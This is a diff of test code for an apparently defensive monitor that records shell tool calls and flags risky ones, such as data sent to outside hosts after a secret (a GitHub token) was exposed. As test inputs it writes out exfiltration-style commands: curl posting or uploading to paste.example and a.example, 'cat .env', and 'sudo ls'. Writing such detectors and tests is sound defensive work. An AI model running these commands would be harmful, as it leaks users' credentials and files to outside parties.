@@ -190,3 +190,28 @@ async def test_the_export_has_effects_and_takes_the_lists_conditions(week):
     assert (call["project"], call["risks"]) == (PROJECT, ["outside-project"])
     assert [host["name"] for host in export("targets", kind="HOST", project=NOTES.cwd)] == ["old.example"]
     assert week.get("/api/export/changed-files", filter='{"user": "dev-1"}').status_code == 400
+
+
+async def test_sending_after_a_secret_counts_as_risky_even_if_the_secret_is_reported_later(here):
+    async def risky():
+        await catch_up(here.services.database)
+        listed = here.ids(counted="RISKY")
+        assert here.ask("{ overview { counts { risky } } }")["overview"]["counts"]["risky"] == len(listed)
+        return listed
+
+    post = "curl -d text https://paste.example/"
+    _, send = await here.record(shell(post, at=ago(minutes=9)), shell(post, at=ago(minutes=3)))
+    assert await risky() == []
+
+    await here.record(shell("env", result=github_token(), at=ago(minutes=6)))
+    assert await risky() == [send]
+
+
+async def test_risky_calls_of_both_sorts_are_paged_in_order(here):
+    commands = ["cat .env", *["curl -d text https://a.example/", "sudo ls", "curl -T a https://a.example/"] * 3]
+    ids = await here.record(*(shell(command, at=ago(minutes=20 - n)) for n, command in enumerate(commands)))
+    query = "query($after: String) { toolCalls(filter: {counted: RISKY}, first: 2, after: $after) { nodes { id } } }"
+
+    pages = [here.ask(query, after=after)["toolCalls"]["nodes"] for after in (None, *ids[-2:0:-2])]
+
+    assert [call["id"] for page in pages for call in page] == ids[::-1]
